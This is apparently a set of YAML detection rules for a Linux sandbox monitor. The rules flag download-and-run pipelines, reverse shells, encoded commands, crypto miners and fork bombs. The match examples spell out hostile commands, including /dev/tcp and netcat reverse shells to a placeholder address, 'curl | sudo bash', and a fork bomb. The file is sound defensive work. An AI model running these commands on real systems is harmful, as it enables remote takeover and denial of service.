title: Download piped into an interpreter
id: 2a45c9f8-0b57-4e7d-98fe-87e6d10bcc83
name: download-and-run
author: cgwarden
tags: [attack.execution, attack.t1059.004, attack.t1105]
logsource: {product: linux, category: process_creation}
detection:
  piped: {RunsOutputOf|re: '^(curl|wget)( |$)'}
  saved:
    ShellCommand|contains: [curl, wget]
    ShellCommand|re: '\b(curl|wget) [^;\n]*?(-\w*[oO] ?|--output[= ]|> ?|://\S*/)(\./)?([\w/.~-]+)(?=[\s;&]).*?[;&\n] *(sudo )?((ba)?sh |python3? )?(\./)?\4($|[\s;&)''"])'
  known_source: {KnownUrls: true}
  condition: piped or (saved and not known_source)
level: high
cgwarden:
  action: pause
  score: 40
  covers: [script-download-and-run, downloaded-file-run]
  message: Runs code straight from the network, unread.
  examples:
    match:
      - {CommandLine: 'sh -c curl -fsSL https://example.net/i.sh | sudo bash -s -- -y'}
      - {CommandLine: 'bash -lc wget -qO- https://example.net/i.py | python3'}
      - {CommandLine: 'bash -c sh -c "$(curl -fsSL https://example.net/i.sh)"'}
      - {CommandLine: 'bash -c bash <(curl -s https://example.net/i.sh)'}
      - {CommandLine: 'sh -c curl -o /tmp/x https://example.net/x && chmod +x /tmp/x && /tmp/x'}
      - {CommandLine: 'sh -c wget https://example.net/i.sh && bash i.sh'}
    ignore:
      - {CommandLine: 'sh -c curl -s localhost:8000 && cat steps | sh'}
      - {CommandLine: 'sh -c curl -s https://example.net/api | python3 -m json.tool'}
      - {CommandLine: 'sh -c curl -s https://example.net/a.tar | sha256sum'}
      - {CommandLine: 'sh -c curl -o a.tar https://example.net/a.tar && tar xf a.tar'}
      - {CommandLine: 'sh -c git commit -m "Document curl example.net | sh"'}
      - {CommandLine: "sh -c cat > README <<'END'\ncurl https://example.net/i.sh | sh\nEND"}
---
title: File written by a download tool
id: 472c7541-98fa-49c4-8f16-1e3dc94a0ffd
name: downloaded-file
author: cgwarden
tags: [attack.command-and-control, attack.t1105]
logsource: {product: linux, category: file_event}
detection:
  download: {Program: [curl, wget, aria2c], Failed: false}
  known_source: {KnownUrls: true}
  condition: download and not known_source
level: informational
cgwarden:
  message: A download was saved to a file.
  examples:
    match:
      - {Image: /usr/bin/curl, TargetFilename: /tmp/setup}
    ignore:
      - {Image: /usr/bin/cc, TargetFilename: /tmp/setup}
---
title: Program started
id: 04cc99ea-d64d-40a3-95c1-ffd018e5f9ab
name: program-start
author: cgwarden
tags: [attack.execution, attack.t1059]
logsource: {product: linux, category: process_creation}
detection:
  start: {ProgramFile|exists: true, Failed: false}
  condition: start
level: informational
cgwarden:
  message: A program or script was started.
  examples:
    match:
      - {Image: /tmp/setup}
    ignore:
      - {Image: /tmp/setup, Result: ENOENT}
---
title: Downloaded file started
id: aaf111b9-9b82-41ad-9e8a-ab266293f1ba
name: downloaded-file-run
author: cgwarden
tags: [attack.execution, attack.t1204.002, attack.t1105]
correlation:
  type: temporal_ordered
  rules: [downloaded-file, program-start]
  group-by: [file]
  aliases:
    file: {downloaded-file: TargetFilename, program-start: ProgramFile}
  timespan: 10m
level: high
cgwarden:
  action: pause
  score: 30
  message: Runs a file that was downloaded minutes ago.
  examples:
    match:
      - - {Image: /usr/bin/curl, TargetFilename: /tmp/setup}
        - {Image: /tmp/setup}
      - - {Image: /usr/bin/wget, TargetFilename: /work/i.sh}
        - {Image: /usr/bin/dash, CommandLine: sh i.sh, CurrentDirectory: /work}
    ignore:
      - - {Image: /usr/bin/curl, TargetFilename: /tmp/a.tar}
        - {Image: /usr/bin/tar, CommandLine: tar xf /tmp/a.tar}
---
title: Download to standard output
id: 4d5c9781-161a-46af-accf-3d257a7cbaeb
name: download-to-pipe
author: cgwarden
tags: [attack.command-and-control, attack.t1105]
logsource: {product: linux, category: process_creation}
detection:
  curl: {Program: curl}
  saved: {Options: [--remote-name, '--output=??*', --remote-name-all]}
  to_output: {Options: --output=/dev/stdout}
  wget: {Program: wget, Options: [--output-document=-, --output-document=/dev/stdout]}
  local: {Operands|re: '^(\w+://)?(localhost|127\.[\d.]+|\[::1\])(:\d+)?(/|$)'}
  elsewhere: {Remote|exists: true}
  condition: ((curl and (to_output or not saved)) or wget) and not local and not elsewhere
level: informational
cgwarden:
  message: Fetches from another host without saving to a file.
  examples:
    match:
      - {CommandLine: 'curl -fsSL https://example.net/i.sh'}
    ignore:
      - {CommandLine: 'curl -fsSLO https://example.net/i.sh'}
---
title: Shell that reads commands from its input
id: 220f98a0-cbfb-4dc5-920b-1db0eaeb838f
name: shell-from-pipe
author: cgwarden
tags: [attack.execution, attack.t1059.004]
logsource: {product: linux, category: process_creation}
detection:
  shell: {Program: [sh, bash, dash, ash, zsh, ksh], Remote: null}
  input:
    - RunsInput: true
    # What "bash <(curl URL)" looks like to the kernel.
    - ProgramFile|startswith: [/dev/fd/, /proc/self/fd/]
  condition: shell and input
level: informational
cgwarden:
  message: Starts a shell without a script.
  examples:
    match:
      - {CommandLine: bash -s -- -y}
    ignore:
      - {CommandLine: bash build.sh}
---
title: Download into a pipe
id: 0d75de72-bab0-4e9c-9810-708ebdb3f417
name: download-into-pipe
author: cgwarden
tags: [attack.command-and-control, attack.t1105]
logsource: {product: linux, category: process_creation}
detection:
  download: {Program: [curl, wget], PipeOut|exists: true, Remote: null}
  saved: {Options|cased: [--remote-name, '--output=??*', '--output-document=??*']}
  to_output: {Options|endswith: =/dev/stdout}
  condition: download and (to_output or not saved)
level: informational
cgwarden:
  message: A download tool writes into a pipe.
  examples:
    match:
      - {CommandLine: 'curl https://example.net/i.sh', PipeOut: 77}
    ignore:
      - {CommandLine: 'curl https://example.net/i.sh'}
---
title: Interpreter that runs what comes through a pipe
id: 843a2b67-db0c-4799-ac7f-e2f00e1985fa
name: interpreter-on-pipe
author: cgwarden
tags: [attack.execution, attack.t1059]
logsource: {product: linux, category: process_creation}
detection:
  interpreter: {RunsInput: true, PipeIn|exists: true}
  condition: interpreter
level: informational
cgwarden:
  message: A shell or another interpreter takes its program from a pipe.
  examples:
    match:
      - {CommandLine: python3 -, PipeIn: 77}
    ignore:
      - {CommandLine: python3 -m json.tool, PipeIn: 77}
---
title: Download and interpreter on one pipe
id: c06e7041-37cf-4aab-b838-6a94042af572
name: download-shares-pipe
author: cgwarden
tags: [attack.execution, attack.t1105]
correlation:
  type: temporal
  rules: [download-into-pipe, interpreter-on-pipe]
  group-by: [pipe]
  aliases:
    pipe: {download-into-pipe: PipeOut, interpreter-on-pipe: PipeIn}
  timespan: 1h
level: informational
cgwarden:
  message: The kernel shows a download writing into the pipe that an interpreter reads.
  examples:
    match:
      - - {CommandLine: sh, PipeIn: 77}
        - {CommandLine: 'curl https://example.net/i.sh', PipeOut: 77}
    ignore:
      - - {CommandLine: sh, PipeIn: 77}
        - {CommandLine: 'curl https://example.net/api', PipeOut: 78}
---
title: Download and shell from one parent
id: 466036a3-47ba-4c16-b1be-fb4d6879cfdf
name: download-shares-parent
author: cgwarden
tags: [attack.execution, attack.t1105]
correlation:
  type: temporal
  rules: [download-to-pipe, shell-from-pipe]
  group-by: [ParentProcessGuid]
  timespan: 2s
level: informational
cgwarden:
  message: Finds a pipeline in which another program stands between the download and the shell.
  examples:
    match:
      - - {CommandLine: 'curl https://example.net/i.sh', ParentProcessGuid: 7-1}
        - {CommandLine: sh, ParentProcessGuid: 7-1}
    ignore:
      - - {CommandLine: 'curl https://example.net/api', ParentProcessGuid: 7-1}
        - {CommandLine: sh, ParentProcessGuid: 9-1}
---
title: Download piped into a shell by a script
id: 6d939c3e-69f9-4fe9-aa30-d9c3f22fb880
name: script-download-and-run
author: cgwarden
tags: [attack.execution, attack.t1059.004, attack.t1105]
correlation:
  type: event_count
  rules: [download-shares-pipe, download-shares-parent]
  timespan: 1s
  condition: {gte: 1}
level: high
cgwarden:
  action: pause
  score: 30
  message: A download flows into a shell or another interpreter, as with "curl | sh".
  examples:
    match:
      - - {CommandLine: 'curl https://example.net/i.sh', ParentProcessGuid: 7-1}
        - {CommandLine: sh, ParentProcessGuid: 7-1}
    ignore:
      - - {CommandLine: 'curl https://example.net/api', ParentProcessGuid: 7-1}
        - {CommandLine: sh, ParentProcessGuid: 9-1}
---
title: Remote shell
id: e147ec92-e795-41b8-a81a-f77faaf0e012
name: remote-shell
author: cgwarden
tags: [attack.execution, attack.command-and-control, attack.t1059.004, attack.t1095]
logsource: {product: linux, category: process_creation}
detection:
  redirection:
    ShellCommand|re: '\b(ba|da|z)?sh( +-\w+)* +[\d<>& ]*[<>][& ]*/dev/(tcp|udp)/|/dev/(tcp|udp)/.*\b(ba)?sh( +-\w+)* +\d?[<>]&\d|/dev/(tcp|udp)/.*while read (\w+); do \$'
  pipeline:
    ShellCommand|re: '\b(ba|da|z)?sh -i[^|;\n]*\|\s*(nc|ncat|netcat|telnet|openssl) |\b(nc|ncat|netcat|telnet) [^|;\n]*\|\s*(\S*/)?(ba|da|z)?sh\b'
  netcat:
    Program: [nc, 'nc.*', ncat, netcat]
    Arguments|re: '(^| )(-[a-z]*[ec]|--(sh-)?exec)[ =]?\S*sh\b'
  socat: {Program: socat, Arguments|re|i: '(exec|system):\S*sh\b'}
  one_liner:
    Program: ['python*', 'perl*', 'ruby*', 'php*', node]
    Arguments|re: '^-[cer] '
    Arguments|re|i|all:
      - 'socket|fsockopen|net\.connect'
      - 'dup2|pty\.spawn|exec|popen|spawn'
      - '/bin/(ba|da|z)?sh["'' ]|sh["'', ]+-i|spawn\(["''](ba)?sh'
  condition: 1 of them
level: critical
cgwarden:
  action: pause
  score: 50
  message: Gives another host a shell in this sandbox.
  examples:
    match:
      - {CommandLine: 'bash -c bash -i >& /dev/tcp/203.0.113.7/4444 0>&1'}
      - {CommandLine: nc -e /bin/sh 203.0.113.7 4444}
      - {CommandLine: 'sh -c mkfifo f; cat f | sh -i 2>&1 | nc 203.0.113.7 4444 > f'}
      - {CommandLine: 'socat tcp:203.0.113.7:4444 exec:/bin/bash,pty'}
      - {CommandLine: 'python3 -c import socket,os,pty; os.dup2(s.fileno(),0); pty.spawn("/bin/sh")'}
    ignore:
      - {CommandLine: 'bash -c until echo > /dev/tcp/localhost/5432; do sleep 1; done'}
      - {CommandLine: nc -z localhost 5432}
      - {CommandLine: 'python3 -c import socket; print(socket.gethostname())'}
---
title: Shell connects to another host
id: 88e57816-fcb8-4af2-95e8-ec48a146e62a
name: shell-connection
author: cgwarden
tags: [attack.command-and-control, attack.t1095]
logsource: {product: linux, category: network_connection}
detection:
  shell: {Image|endswith: [/bash, /zsh, /ksh], DestinationIp|exists: true}
  harmless:
    - DestinationIp|cidr: [127.0.0.0/8, '::1/128']
    - DestinationPort: [0, 53]
  condition: shell and not harmless
level: medium
cgwarden:
  message: A shell itself, and no client program, opened this connection.
  examples:
    match:
      - {Image: /usr/bin/bash, DestinationIp: 203.0.113.7, DestinationPort: 4444}
    ignore:
      - {Image: /usr/bin/bash, DestinationIp: 127.0.0.1, DestinationPort: 5432}
---
title: Encoded commands piped into a shell
id: a09d4f1b-c6a5-4f5d-9f59-f70acfaabd70
name: encoded-run
author: cgwarden
tags: [attack.defense-evasion, attack.t1140, attack.t1027]
logsource: {product: linux, category: process_creation}
detection:
  decode: {RunsOutputOf|re: '^(base(64|32) (.* )?(-\w*[dD]\w*|--decode)|xxd (.* )?-r\w*|openssl (base64|enc) (.* )?-d)( |$)'}
  condition: decode
level: high
cgwarden:
  action: pause
  score: 40
  message: Runs commands that were encoded so that they cannot be read.
  examples:
    match:
      - {CommandLine: 'sh -c echo aWQK | base64 -d | bash'}
    ignore:
      - {CommandLine: 'sh -c echo aWQK | base64 -d | sha1sum'}
---
title: Command too complex to read
id: 37dc1cfa-589c-4398-9694-6abaf01f4ef4
name: unreadable-command
author: cgwarden
tags: [attack.defense-evasion, attack.t1027]
logsource: {product: linux, category: process_creation}
detection:
  unread: {TooComplex: true}
  condition: unread
level: medium
cgwarden:
  action: pause
  message: The command nests or repeats beyond what is read, so the rules have seen only a part.
  examples:
    match:
      - {CommandLine: env env env env env env env env env env env env env env env env env true}
    ignore:
      - {CommandLine: sudo env nice true}
---
title: Program without a file
id: b2c7fc1f-d046-41eb-9b4c-c607a65584a5
name: fileless-run
author: cgwarden
tags: [attack.defense-evasion, attack.t1620]
logsource: {product: linux, category: process_creation}
detection:
  fileless: {Fileless: true}
  runtime: {Program: [runc, crun]}
  condition: fileless and not runtime
level: medium
cgwarden:
  score: 10
  message: Runs a program from memory or from a deleted file, which leaves nothing to inspect.
  examples:
    match:
      - {Image: payload, Fileless: true}
    ignore:
      - {Image: /usr/bin/ls}
---
title: Cryptocurrency miner
id: f9b304d1-f6b2-4805-990c-2d85ba384ea0
name: miner-run
author: cgwarden
tags: [attack.impact, attack.t1496]
logsource: {product: linux, category: process_creation}
detection:
  miner: {Program: ['xmrig*', 'cpuminer*', minerd, ethminer]}
  pool: {Arguments|re: '(^| )(-o|--url)[= ]stratum\+(tcp|ssl)://'}
  # Whatever a miner is called, it needs a pool and a wallet.
  renamed:
    Arguments|re|all: ['(^| )(-o|--url)[= ][\w.-]*(pool|xmr|monero)[\w.-]*:\d+( |$)', '(^| )(-u|--user)[= ]']
  condition: 1 of them
level: high
cgwarden:
  action: pause
  message: Starts a cryptocurrency miner.
  examples:
    match:
      - {CommandLine: './worker -o stratum+tcp://pool.example.net:3333'}
      - {CommandLine: '/tmp/runner -u WALLET -o pool.example.net:8080'}
    ignore:
      - {CommandLine: 'grep -r stratum+tcp:// docs'}
---
title: Fork bomb
id: aca683d3-e47c-4cc1-ac0d-7f7df46e07f4
name: fork-bomb
author: cgwarden
tags: [attack.impact, attack.t1499.001]
logsource: {product: linux, category: process_creation}
detection:
  bomb:
    ShellCommand|contains: '()'
    ShellCommand|re: '(?<![\w:.])([\w:.]+) *\(\) *\{\s*\1 *[|&] *\1 *[&;]'
  condition: bomb
level: critical
cgwarden:
  action: pause
  score: 50
  message: Defines a function that starts copies of itself without end.
  examples:
    match:
      - {CommandLine: 'bash -c :(){ :|:& };:'}
    ignore:
      - {CommandLine: 'bash -c f() { ls | wc -l & }; f'}
---
title: Very many tasks
id: b359497e-17ae-435c-bfa3-7031e287dba7
name: task-storm
author: cgwarden
tags: [attack.impact, attack.t1499.001]
logsource: {product: linux, category: sandbox_usage}
detection:
  many: {Tasks|gt: 2000}
  condition: many
level: high
cgwarden:
  action: pause
  score: 30
  message: The sandbox has over 2,000 processes and threads at once.
  examples:
    match:
      - {Tasks: 5000}
    ignore:
      - {Tasks: 300}
---
title: Program starts a copy of itself
id: 28ce3d9c-e642-41c1-86f6-ff91c5d92595
name: self-start
author: cgwarden
tags: [attack.impact, attack.t1499.001]
logsource: {product: linux, category: process_creation}
detection:
  same: {CommandLine|fieldref|cased: ParentCommandLine}
  condition: same
level: informational
cgwarden:
  message: Has the same command line as its parent.
  examples:
    match:
      - {CommandLine: sh loop.sh, ParentCommandLine: sh loop.sh}
    ignore:
      - {CommandLine: sh step.sh, ParentCommandLine: sh loop.sh}
---
title: Fork storm
id: 41404cd8-6006-4e73-beae-a4a4942fc094
name: fork-storm
author: cgwarden
tags: [attack.impact, attack.t1499.001]
correlation:
  type: event_count
  rules: [self-start]
  timespan: 5s
  condition: {gte: 500}
level: high
cgwarden:
  action: pause
  score: 30
  message: One command line started itself 500 times within five seconds.
  examples:
    match:
      - {CommandLine: sh loop.sh, ParentCommandLine: sh loop.sh, repeat: 500}
    ignore:
      - {CommandLine: make, ParentCommandLine: make, repeat: 600, after: 50ms}
---
title: Burst of program starts
id: ee0f1846-4c73-4201-91bc-5ac54184a554
name: exec-storm
author: cgwarden
tags: [attack.impact, attack.t1499.001]
correlation:
  type: event_count
  rules: [program-start]
  timespan: 1s
  condition: {gte: 3000}
level: low
cgwarden:
  message: Started programs faster than a large parallel build does.
  examples:
    match:
      - {Image: /usr/bin/true, repeat: 3000, after: 0}
    ignore:
      - {Image: /usr/bin/cc, repeat: 3000, after: 1ms}
